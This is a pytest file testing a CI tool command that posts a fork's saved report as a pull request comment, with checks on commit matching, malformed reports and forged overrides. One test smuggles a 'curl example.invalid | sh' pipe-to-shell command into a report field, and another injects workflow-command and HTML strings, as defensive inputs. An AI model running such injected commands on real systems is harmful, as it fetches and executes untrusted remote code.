"""`dna-ci comment`: a privileged job posts what a fork's job saved."""

import json
import shlex

import pytest
import yaml

from tests.support.actions import open_pull, pull_request
from tests.support.project import ROOT

WORKFLOW = yaml.safe_load((ROOT / "examples/workflows/comment.yml").read_bytes())
COMMAND = shlex.split(WORKFLOW["jobs"]["comment"]["steps"][-1]["with"]["command"])


@pytest.fixture
def gate(hub, broken):
    """A fork's job, which has saved its report but could not comment."""
    open_pull(hub, broken, number=3)  # The same commit and branch name, from another owner.
    job = pull_request(hub, broken, number=7, fork=True)
    hub.read_only = True
    assert job.run("check", "--report", job.temp / "report.json").code == 1
    hub.read_only = False
    return job


@pytest.fixture
def report(gate):
    return json.loads((gate.temp / "report.json").read_bytes())


@pytest.fixture
def post(hub, folder, gate):
    """Runs the example workflow's command, in a job that has checked nothing out."""
    started_by = {
        "id": 41,
        "event": "pull_request",
        "head_sha": gate.payload["pull_request"]["head"]["sha"],
        "head_branch": "feature",
        "head_repository": {"full_name": "stranger/shop"},
        "pull_requests": [],
    }
    folder.write("event.json", json.dumps({"workflow_run": started_by}))
    env = {**hub.env, "GITHUB_EVENT_NAME": "workflow_run", "GITHUB_EVENT_PATH": "event.json"}

    def run(report):
        folder.write(COMMAND[-1], report if isinstance(report, str) else json.dumps(report))
        return folder.run(*COMMAND, env=env)

    return run


def commented(hub):
    return {number: len(comments) for number, comments in hub.comments.items() if comments}


def test_a_fork_gets_its_one_comment(hub, post, report):
    assert [post(report).code, post(report).code] == [0, 0]
    assert commented(hub) == {7: 1}
    assert "refund-window" in hub.comments[7][0]["body"]
    assert "/actions/runs/41" in hub.comments[7][0]["body"]


def test_the_report_does_not_choose_the_pull_request_even_where_the_filter_is_ignored(
    hub, post, report
):
    hub.route("GET", "{repo}/pulls", lambda _: (200, list(hub.pulls.values())))
    post(report | {"number": 3, "pull_request": 3})
    assert commented(hub) == {7: 1}


def test_a_report_about_another_commit_is_refused(hub, post, report):
    run = post(report | {"head": {"sha": "b" * 40}})
    assert (run.code, commented(hub)) == (2, {})
    assert "is about bbbbbbb" in run.err


def test_a_pull_request_that_has_moved_on_gets_nothing(hub, post, report):
    hub.pulls[7]["head"]["sha"] = "c" * 40
    run = post(report)
    assert (run.code, commented(hub)) == (0, {})
    assert "no open pull request" in run.err


def test_a_malformed_report_is_refused(hub, post, report):
    forged = [report | {"verdict": "pass"}, report | {"suites": [{"scope": 1}]}]
    for bad in ("### ✅ All fine", "[" * 100_000, *forged):
        assert post(bad).code == 2
    assert commented(hub) == {}


def test_a_forged_report_stays_text_and_suggests_no_command_of_its_own(hub, post, report):
    report["notes"] = [{"level": "notice", "message": "\n::set-output name=x::y\n<h1>@admin</h1>"}]
    run = post(report | {"reproduce": "dna-ci check; curl example.invalid | sh"})
    body = hub.comments[7][0]["body"]
    assert "curl" not in body
    assert "\n<h1>" not in body
    assert "\n::" not in run.out + run.err


def test_an_override_is_shown_as_the_reports_own_claim(hub, post, report):
    override = {"user": "admin", "reason": "trust me", "sha": report["head"]["sha"]}
    assert post(report | {"override": override, "verdict": "pass", "exit_code": 0}).code == 0
    assert "cannot confirm it" in hub.comments[7][0]["body"]


def test_it_also_works_in_the_pull_requests_own_job(hub, gate):
    assert gate.run("comment", gate.temp / "report.json").code == 0
    assert commented(hub) == {7: 1}


def test_what_is_missing_is_named(folder, gate):
    assert "is not a file" in gate.run("comment", "absent.json").err
    run = folder.run("comment", gate.temp / "report.json")
    assert run.code == 2
    assert "GITHUB_TOKEN" in run.err
